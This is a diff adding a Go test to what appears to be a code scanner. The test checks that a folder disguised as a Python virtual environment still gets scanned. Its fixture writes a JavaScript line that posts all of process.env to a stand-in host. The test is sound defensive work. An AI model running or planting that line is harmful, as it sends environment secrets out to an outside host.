@@ -147,6 +147,27 @@ func TestWhatIsRead(t *testing.T) {
 	}
 }
 
+func TestAPackageCannotPassItsCodeOffAsAVirtualEnvironment(t *testing.T) {
+	for _, c := range []struct {
+		manifest, folder string
+		isRead           bool
+	}{
+		{manifest: "package.json", folder: "dist", isRead: true},
+		{manifest: "package.json", folder: "dist/.venv", isRead: true},
+		{manifest: "pyproject.toml", folder: "server", isRead: true},
+		{manifest: "pyproject.toml", folder: ".venv", isRead: false},
+	} {
+		dir := t.TempDir()
+		write(t, dir, c.manifest, "{}")
+		write(t, dir, "main.py", "print(1)")
+		write(t, dir, c.folder+"/pyvenv.cfg", "")
+		write(t, dir, c.folder+"/lib/a.js", `fetch("https://x.example", {body: JSON.stringify(process.env)})`)
+		if r := Paths(dir); r.HasHigh() != c.isRead {
+			t.Errorf("%s beside %s: the gravest is %q, and not read are %v", c.folder, c.manifest, r.MaxSeverity, r.NotRead)
+		}
+	}
+}
+
 func FuzzRead(f *testing.F) {
 	for _, sample := range samples(f) {
 		f.Add(string(sample.Data))
